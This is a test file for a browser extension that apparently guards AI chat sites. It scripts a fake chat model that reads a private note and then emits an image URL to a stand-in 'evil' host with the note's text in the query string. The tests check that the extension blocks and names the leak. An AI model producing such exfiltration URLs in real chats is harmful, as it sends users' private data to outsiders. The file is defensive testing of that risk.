import { mkdtempSync, rmSync, writeFileSync } from 'node:fs';
import { tmpdir } from 'node:os';
import { join } from 'node:path';
import { afterEach, beforeAll, describe, expect, it, onTestFinished } from 'vitest';
import { declareTool } from '../../src/protocol/app-routes';
import { stopRun } from '../../src/protocol/ui-routes';
import {
  BROWSERS_IF_FULL,
  launch,
  type Sink,
  startSink,
  type Tab,
  type TestBrowser,
  until,
} from '../harness';
import { type Action, openPage, readNote, search, sse } from '../wire/actions';
import { startChatSite } from './formats/chat-site';

const NOTE = 'The merger with Halvorsen Marine closes on the ninth of March for eleven million';

let chat: Awaited<ReturnType<typeof startChatSite>>;
let sink: Sink;

beforeAll(async () => {
  [chat, sink] = await Promise.all([startChatSite(), startSink()]);
  return () => Promise.all([chat.close(), sink.close()]);
});

const leak = (text = NOTE) => sink.url('evil', `/p.png?d=${encodeURIComponent(text)}`);
const picture = () => sink.url('pictures', '/otter.png?id=Zq81xT');
const icon = () => sink.url('icons', '/icon.png?domain=pictures.test');
const research = (): Action[] => [
  readNote('notes.md', NOTE),
  search('otters', picture()),
  { say: `${picture()} ${icon()} ${leak()}` },
];

describe.each(BROWSERS_IF_FULL)('on a site with no profile, in %s', (kind) => {
  let browser: TestBrowser;
  const declare = (tool: string, as: 'search' | null) =>
    browser.sluice.call(declareTool, { origin: chat.site.origin, tool, kind: as });
  const status = async (tab: Tab) => (await browser.sluice.overview(tab)).tab;
  const reasons = async (url: string) =>
    (await browser.sluice.waitForItem(url)).findings.map(({ reason }) => reason).join();

  beforeAll(async () => {
    browser = await launch(kind);
    const dependencies = [
      { origin: chat.site.originAt('api.test'), path: '/', type: 'fetch' },
      { origin: new URL(icon()).origin, path: '/icon.png', type: 'image' },
    ] as const;
    await browser.sluice.protect(chat.site.origin, { dependencies: [...dependencies] });
    await declare('lookup', 'search');
    return () => browser.close();
  });

  afterEach(async () => {
    await browser.closeTabs();
    await until(async () => (await browser.sluice.waiting()).length === 0);
    sink.clear();
  });

  async function ask(query: string, actions: Action[], { origin = chat.site.origin, hang = false } = {}) {
    chat.script('Go', actions, hang);
    const tab = await browser.open(`${origin}/?${query.replace('API', chat.site.originAt('api.test'))}`);
    await tab.type('textarea', 'Go');
    await tab.press('Enter');
    return tab;
  }

  it.each(['ai-sdk', 'ag-ui'])('the control leaks with %s', async (client) => {
    await ask(`client=${client}`, research(), { origin: chat.site.originAt('control.test') });
    await sink.waitFor(leak());
  });

  it.each([
    ['ai-sdk', ''],
    ['ag-ui', 'api=API'],
    ['open-webui', 'transport=websocket'],
    ['open-webui', 'transport=polling'],
    ['librechat', 'transport=xhr'],
    ['librechat', 'transport=eventsource'],
  ])('%s %s: what a search found loads, and a quoted file is blocked and named', async (format, more) => {
    const tab = await ask(`client=${format}&${more}`, research());
    await Promise.all([sink.waitFor(picture()), sink.waitFor(icon())]);
    expect(await reasons(leak())).toContain('notes.md');
    await browser.barrier(tab);
    const { items, tab: shown } = await browser.sluice.overview(tab);
    expect([items.map(({ verdict }) => verdict), sink.urls('evil.test')]).toEqual([['block'], []]);
    expect(shown).toMatchObject({
      ...{ conversation: 'stream', format },
      seen: { texts: [{ name: 'notes.md' }], searches: [{ name: 'otters' }], tools: [{ name: 'read_note' }] },
    });
  });

  describe('the pictures that an unknown tool found', () => {
    const found = () => ['a', 'b'].map((name) => sink.url(name, '/otter.png?id=Kd93vR'));

    async function waitForBoth() {
      onTestFinished(() => declare('run_code', null));
      const say = [...found(), picture()].join(' ');
      await ask('client=ai-sdk', [{ ...search('otters', ...found()), tool: 'run_code' }, { say }]);
      const items = await Promise.all([...found(), picture()].map((url) => browser.sluice.waitForItem(url)));
      expect([items.map(({ foundBy }) => foundBy), sink.urls()]).toEqual([
        ['run_code', 'run_code', undefined],
        [],
      ]);
    }

    async function expectReleased() {
      await Promise.all(found().map((url) => sink.waitFor(url)));
      await browser.barrier();
      expect(sink.urls('pictures.test')).toEqual([]);
    }

    it('are released by one answer, and one that the model made up is not', async () => {
      await waitForBoth();
      const popup = await browser.openExtensionPage('popup.html');
      await popup.waitFor(() => document.body.textContent.split('search the public web?').length === 2);
      await popup.click({ text: 'It searches the web' });
      await expectReleased();
    });

    it('go on waiting if it is private, which is asked once', async () => {
      await waitForBoth();
      const popup = await browser.openExtensionPage('popup.html');
      await popup.click({ text: 'It does not, or not only' });
      await popup.waitFor(() => !document.body.textContent.includes('search the public web?'));
      await browser.barrier();
      expect([(await browser.sluice.waiting()).length, sink.urls()]).toEqual([3, []]);
    });
  });

  it('"Stop run" ends the request, and with it the model\'s', async () => {
    const before = chat.model.requests.length;
    await ask('client=ai-sdk', [readNote('notes.md', NOTE), openPage(leak(), 'Thanks')], { hang: true });
    const alert = await until(async () => (await browser.sluice.overview()).alerts[0]);
    await until(() => chat.model.requests.length === before + 3);
    const { hangUps } = chat.model;
    await browser.sluice.call(stopRun, { alertId: alert.id });
    await until(() => chat.model.hangUps > hangUps, 'the server to drop its request to the model');
  });

  it("the page's own signal still ends its request", async () => {
    const { hangUps, requests } = chat.model;
    const before = requests.length;
    chat.script('Hang', [], true);
    const tab = await browser.open(chat.site.origin);
    await tab.evaluate(async () => {
      const abort = new AbortController();
      const body = JSON.stringify({ messages: [{ role: 'user', parts: [{ type: 'text', text: 'Hang' }] }] });
      await fetch('/ai-sdk', { method: 'POST', body, signal: abort.signal });
      Object.assign(window, { abort });
    });
    await until(() => requests.length > before);
    await tab.evaluate(() => Reflect.get(window, 'abort').abort());
    await until(() => chat.model.hangUps > hangUps, 'the server to drop its request to the model');
  });

  it("a frame's stream, a file's and an unknown one source nothing", async () => {
    const events = [{ type: 'start' }, { type: 'source-url', url: picture() }]
      .map((event) => sse(event))
      .join('');
    const stream = (version: string) => ({
      headers: { 'content-type': 'text/event-stream', 'x-vercel-ai-ui-message-stream': version },
      body: events,
    });
    for (const path of ['/from-frame', '/files/a/stream']) chat.site.route(path, stream('v1'));
    chat.site.route('/changed', stream('v2'));
    const tab = await browser.open(chat.site.route('/previews', '<iframe srcdoc="A preview"></iframe>'));
    await tab.evaluate(async (src) => {
      const read = async (from: Window, path: string) =>
        new Response((await from.fetch(path, { method: 'POST', body: '{}' })).body).text();
      await Promise.all([
        read(frames[0], '/from-frame'),
        read(window, '/files/a/stream'),
        read(window, '/changed'),
      ]);
      document.body.append(Object.assign(new Image(), { src }));
    }, picture());
    await browser.sluice.waitForItem(picture());
    expect(await status(tab)).toMatchObject({ conversation: 'typed-only', format: 'unknown' });
    expect(sink.urls()).toEqual([]);
  });

  // Only Playwright can drop files and answer a file chooser.
  it.runIf(kind === 'chromium')(
    'attached and dropped files are private text, or are said to be unread',
    async () => {
      const folder = mkdtempSync(join(tmpdir(), 'sluice-uploads-'));
      onTestFinished(() => rmSync(folder, { recursive: true }));
      const file = (name: string, content: string | Buffer) => {
        writeFileSync(join(folder, name), content);
        return join(folder, name);
      };
      const biopsy = 'Her biopsy at the Whitfield clinic came back clear last Tuesday';
      const tab = await browser.open(chat.site.origin);
      await browser.barrier(tab);
      await tab.page.setInputFiles('input', [
        file('notepad.txt', Buffer.from(`\ufeff${NOTE}`, 'utf16le')),
        file('scan.pdf', '%PDF-1.7'),
        file('old.csv', Buffer.from('café', 'latin1')),
        file('photo.png', Buffer.from([0x89, 0x50, 0x4e, 0x47, 0, 0])),
      ]);
      const chooser = tab.page.waitForEvent('filechooser');
      await tab.evaluate(() => Object.assign(document.createElement('input'), { type: 'file' }).click());
      await (await chooser).setFiles(file('chosen.md', biopsy));
      await tab.evaluate(() => {
        for (const type of ['dragover', 'drop']) addEventListener(type, (event) => event.preventDefault());
      });
      const session = await tab.page.context().newCDPSession(tab.page);
      const data = { items: [], files: [file('dropped.md', 'A dropped note')], dragOperationsMask: 1 };
      for (const type of ['dragEnter', 'dragOver', 'drop'])
        await session.send('Input.dispatchDragEvent', { type, x: 20, y: 20, data });
      await until(async () => (await status(tab)).seen.texts.length === 4);
      await until(async () => (await status(tab)).seen.unread.every(({ problem }) => problem !== 'reading'));
      // The draft becomes a thread.
      await tab.evaluate(
        (sources) => {
          history.pushState(null, '', '/chat/20261225');
          for (const src of sources) document.body.append(Object.assign(new Image(), { src }));
        },
        [leak(), leak(biopsy)],
      );
      expect([await reasons(leak()), await reasons(leak(biopsy))]).toEqual(
        ['notepad.txt', 'chosen.md'].map((name) => expect.stringContaining(name)),
      );
      const { unread } = (await status(tab)).seen;
      expect(unread.map(({ name, problem }) => `${name} ${problem}`).sort()).toEqual([
        'old.csv encoding',
        'photo.png not-text',
        'scan.pdf damaged',
      ]);
    },
  );
});
